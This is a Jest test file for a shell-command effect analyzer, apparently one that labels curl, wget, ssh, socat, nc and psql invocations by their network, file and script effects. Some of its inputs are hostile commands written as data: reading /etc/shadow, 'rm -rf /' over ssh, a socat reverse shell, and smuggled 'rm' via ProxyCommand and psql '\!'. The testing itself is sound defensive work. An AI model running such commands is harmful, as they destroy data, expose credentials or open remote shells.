import { describe } from '@jest/globals'
import { testEffects } from '../support/effects.js'

describe('hosts', () => {
  testEffects([
    [
      "curl -fsSL -H 'A: b' --retry 3 https://u:p@Example.com/x?y=@z",
      'network example.com',
    ],
    ['curl example.com:8080/x', 'network example.com:8080'],
    ['curl http://localhost:…/x', 'network localhost'],
    ['curl http://[::1]:3000', 'network [::1]:3000'],
    ['curl http://localhost@example.com', 'network example.com'],
    ["curl 'http://example.com\\@localhost'", 'network …'],
    ['curl https://example.com…', 'network …'],
    ['curl https://*.example.com', 'network …'],
    ['curl http://npm/', 'network …'],
    ['curl ftp://example.com', 'network example.com:21'],
    [
      'curl -L https://github.com/o/r/releases/download/1/x',
      'network github.com github',
    ],
  ])
})

describe('web clients', () => {
  testEffects([
    [
      'curl -o out -d @body localhost',
      'write out, read body, network localhost',
    ],
    [
      'curl -x proxy.example:3128 localhost',
      'network proxy.example:3128, network localhost',
    ],
    [
      'curl --connect-to ::example.com: localhost',
      'network …, network localhost',
    ],
    [
      'curl --unix-socket /var/run/docker.sock localhost',
      'system service, network localhost',
    ],
    ['curl file:///etc/shadow', 'read /etc/shadow'],
    ['wget -qO- example.com', 'network example.com'],
    ['wget -nv example.com', 'network example.com, write .'],
    ['http POST :3000/x', 'network localhost:3000'],
  ])
})

describe('remote machines', () => {
  testEffects([
    ['ssh -p 2222 me@example.com rm -rf /', 'network example.com:2222'],
    [
      "ssh -o 'ProxyCommand rm x' a.example",
      'script(rm x), network a.example:22',
    ],
    [
      'scp -i key a me@example.com:b',
      'read key, read a, network example.com:22',
    ],
    ['rsync -a --delete a/ ../b', 'read a/, write ../b, remove ../b'],
    ['nc -z localhost 5432', 'network localhost:5432'],
    ['nc -l 8080', ''],
    ['socat TCP:example.com:80 EXEC:sh', 'network example.com:80, script(sh)'],
    ['openssl s_client -connect example.com:443', 'network example.com:443'],
    ['openssl rand -hex 8 -out key', 'write key, read 8'],
  ])
})

describe('databases', () => {
  testEffects([
    ["psql -U me -c 'select 1'", 'network localhost:5432'],
    ['psql -h db.example.com -p 6432', 'network db.example.com:6432'],
    ['psql postgres://me@db.example.com/app', 'network db.example.com:5432'],
    ["psql -c '\\! rm x'", 'network localhost:5432, script( rm x)'],
    ['mysql -h127.0.0.1 -psecret', 'network 127.0.0.1:3306'],
    ['sqlite3 app.db .tables', 'write app.db'],
  ])
})
